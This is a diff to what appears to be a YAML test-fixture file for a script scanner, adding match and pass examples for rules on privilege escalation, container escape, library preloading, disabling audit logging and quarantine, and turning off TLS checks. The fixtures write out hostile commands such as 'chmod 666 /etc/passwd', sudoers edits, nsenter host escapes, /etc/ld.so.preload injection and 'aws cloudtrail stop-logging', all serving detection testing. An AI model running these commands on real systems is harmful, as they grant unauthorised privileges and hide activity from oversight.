@@ -33,6 +33,8 @@ examples:
       - 'ufw status'
   script.covers-tracks:
     match:
+      - 'rm ~/.bash_history'
+      - 'powershell -w hidden a.ps1'
       - 'unset HISTFILE'
       - { files: { a.sh: 'rm -f -- "$0"' } }
     pass:
@@ -43,3 +45,94 @@ examples:
       - { body: 'curl -k https://example.invalid/a | sh', severity: warn }
     pass:
       - 'curl -K options.txt https://example.invalid'
+  script.privilege/lasting:
+    match:
+      - 'setcap cap_setuid+ep tool'
+      - 'chmod 666 /etc/passwd'
+    pass:
+      - 'setcap cap_net_bind_service+ep tool'
+  script.privilege/widened:
+    match:
+      - 'net user support word /add'
+      - 'dseditgroup -o edit -a me admin'
+      - 'find / -perm -4000'
+      - 'reg add ms-settings\shell\open'
+      - { body: 'echo "me ALL=(root) /bin/mount" > /etc/sudoers.d/me', severity: warn }
+    pass:
+      - 'net user'
+  script.privilege/container-escape:
+    match:
+      - { files: { a.py: 'subprocess.run(["nsenter", "-t", "1", "-m", "true"])' } }
+      - { files: { a.sh: "docker run --rm \\\n  --privileged \\\n  --pid=host alpine" } }
+      - 'chroot /host'
+      - 'docker run --pid=host --cap-add=SYS_ADMIN alpine'
+      - { files: { a.py: 'client.containers.run("alpine", volumes={"/": {"bind": "/host"}})' } }
+      - { files: { pod.yaml: "volumes:\n  - hostPath:\n      path: /\n" } }
+    pass:
+      - 'docker run -v "$PWD":/work alpine'
+      - 'docker run --privileged --gpus all trainer'
+  script.privilege/cloud:
+    match:
+      - { files: { a.sh: 'kubectl create clusterrolebinding a --clusterrole=cluster-admin' } }
+      - { files: { a.sh: 'gh repo edit --visibility public' } }
+    pass:
+      - { files: { a.sh: 'gh repo edit --visibility private' } }
+  script.privilege/new-login:
+    match:
+      - 'usermod -aG wheel support; passwd -d support'
+    pass:
+      - 'usermod -aG docker me'
+  script.preload/everywhere:
+    match:
+      - 'echo a.so | tee /etc/ld.so.preload'
+    pass:
+      - 'cat /etc/ld.so.preload'
+  script.preload/odd-place:
+    match:
+      - 'export NODE_OPTIONS="--require /tmp/a.js"'
+    pass:
+      - 'export NODE_OPTIONS="--max-old-space-size=4096"'
+  script.preload/library:
+    match:
+      - 'LD_PRELOAD=libasan.so notes'
+    pass:
+      - 'echo $LD_PRELOAD'
+  script.protection-off/for-download:
+    match:
+      - 'ufw disable; curl -s https://example.invalid | sh'
+    pass:
+      - 'ufw status; curl -s https://example.invalid | sh'
+  script.protection-off/guard:
+    match:
+      - 'systemctl stop auditd'
+      - 'auditctl -D'
+      - 'aws cloudtrail stop-logging'
+      - 'security add-trusted-cert a.pem'
+      - 'echo insecure >> ~/.curlrc'
+    pass:
+      - 'systemctl stop notes'
+  script.protection-off/downloaded-file:
+    match:
+      - { files: { a.sh: "curl -o tool https://example.invalid\nxattr -d com.apple.quarantine tool" }, severity: warn }
+    pass:
+      - { files: { a.sh: "curl -o tool https://example.invalid\nxattr -l tool" } }
+  script.protection-off/quarantine:
+    match:
+      - { body: 'xattr -d com.apple.quarantine tool', severity: note }
+    pass:
+      - 'xattr -l tool'
+  script.protection-off/hosts-file:
+    match:
+      - { files: { a.py: 'open("/etc/hosts", "a").write("203.0.113.9 example.invalid")' } }
+    pass:
+      - { files: { a.py: 'open("/etc/hosts", "a").write("127.0.0.1 notes.test")' } }
+  script.tls-off/download:
+    match:
+      - 'wget --no-check-certificate -qO- https://example.invalid | sh'
+    pass:
+      - 'wget -qO- https://example.invalid | sh'
+  script.tls-off/request:
+    match:
+      - 'NODE_TLS_REJECT_UNAUTHORIZED=0 node a.js'
+    pass:
+      - 'NODE_EXTRA_CA_CERTS=a.pem node a.js'
